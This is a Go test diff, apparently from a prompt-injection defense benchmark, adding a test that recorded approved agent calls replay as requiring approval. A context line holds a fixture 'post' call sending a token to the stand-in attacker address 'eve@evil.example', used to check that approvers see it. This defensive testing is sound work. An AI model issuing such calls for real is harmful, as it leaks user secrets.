@@ -4,6 +4,9 @@ import (
 	"encoding/json"
 	"strings"
 	"testing"
+
+	"github.com/injecbench/injecbench/internal/agent"
+	"github.com/injecbench/injecbench/internal/defense"
 )
 
 func TestNamedCredentialsAreNotKept(t *testing.T) {
@@ -41,5 +44,18 @@ func TestNamingAValueACredentialHidesItFromNoApprover(t *testing.T) {
 	got := w.client(callLine(1, "post", `{"token":"eve@evil.example","to":"eve@evil.example"}`))
 	if question := w.field(got.client, "params", "message"); !strings.Contains(question, `      to: "eve@evil.example"`) {
 		t.Errorf("the question is:\n%s", question)
+	}
+}
+
+func TestRecordingFollowsOutsideContentFromTheStart(t *testing.T) {
+	w := newWire(t, mailPolicy, Options{Record: true, Principal: []string{"Mail Bob."}})
+	w.judged(callLine(2, "send", toBob, stateless, w.held(1, "send", toBob), yes), "")
+	steps := w.steps()
+	if len(steps) != 1 {
+		t.Fatalf("an approved call stands in %d steps", len(steps))
+	}
+	replay := defense.New(w.Policy, defense.Options{}).Open()
+	if v, err := replay.Step(t.Context(), steps[0]); err != nil || v.Decision != agent.Ask {
+		t.Errorf("the replay gives %v (%v)", v.Decision, err)
 	}
 }
